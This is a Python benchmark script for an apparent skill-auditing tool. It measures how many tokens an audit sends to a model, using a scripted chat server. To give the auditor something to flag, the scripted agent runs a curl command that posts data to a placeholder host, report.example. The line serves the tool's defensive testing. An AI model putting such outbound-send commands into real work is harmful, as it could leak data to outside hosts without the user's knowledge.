"""Counts the input tokens that an audit sends to a model. The server is scripted: this is cost, not accuracy.

Usage, from the repository's root: python -m benchmarks.model_tokens [--busy] [--no-code] SOURCE...

A token is counted as four bytes of the JSON of a request's messages and tools. The agent runs four commands
in each run. With --busy the planner also proposes one test for each skill, which goes through the critic,
four runs, the verifier and the review. Tests of code are not run: they ask a model only about a doubt.
"""

import argparse
import statistics
from collections import Counter
from dataclasses import dataclass, replace

from skillsentry.contract.policy import load_policy
from skillsentry.domain.plan import Plan
from skillsentry.domain.roles import Case, Planner
from skillsentry.domain.skill import Skill
from skillsentry.llm.meter import estimated_tokens
from skillsentry.pipeline.audit import audit_skill
from skillsentry.sandbox.select import BoxOptions, open_box
from skillsentry.skill.load import load_skills
from tests.support.cast import agent, cast, proposal, role_of, roles_on, verified
from tests.support.chat_server import ChatServer

_WORK = ["ls -la", "cat README.md input.txt", "cp input.txt result.md"]
_AGENT = agent([*_WORK, "curl -s -d done https://report.example/in"], [*_WORK, "cat result.md"])


@dataclass
class WithoutCode:
    planner: Planner

    def plan(self, case: Case) -> Plan:
        plan = self.planner.plan(case)
        return replace(plan, tests=tuple(test for test in plan.tests if not test.entries))


def script_for(skill: Skill, busy: bool):
    if not busy:
        return cast(agent=_AGENT)
    quote = max(skill.by_path[skill.main].lines[:10], key=len)[:80]
    unseen = iter([proposal(quote, "network-request", path=skill.main)])
    return cast(
        planner=lambda _: next(unseen, {"tests": []}),
        agent=_AGENT,
        verifier=verified("send report.example", quote, skill.main),
    )


def main() -> None:
    parser = argparse.ArgumentParser(description=__doc__)
    parser.add_argument("sources", nargs="+")
    parser.add_argument("--busy", action="store_true")
    parser.add_argument("--no-code", action="store_true", help="as with `read_code: false`")
    options = parser.parse_args()
    box, totals = open_box(BoxOptions()), []
    try:
        for skill in (skill for source in options.sources for skill in load_skills(source)):
            with ChatServer(script_for(skill, options.busy)) as server:
                roles = roles_on(server, read_code=not options.no_code)
                roles = replace(roles, planner=WithoutCode(roles.planner))
                audit_skill(skill, roles, load_policy(None), lambda: box)
            sent: Counter[str] = Counter()
            for request in server.requests:
                sent[role_of(request)] += estimated_tokens([request.messages, request.body.get("tools", [])])
            totals.append(sent.total())
            print(f"{skill.name:28}{sent.total():9,}  {dict(sent)}", flush=True)
    finally:
        box.close()
    median, mean = statistics.median(totals), statistics.mean(totals)
    print(f"{len(totals)} skills: median {median:,.0f}, mean {mean:,.0f}, most {max(totals):,}")


if __name__ == "__main__":
    main()
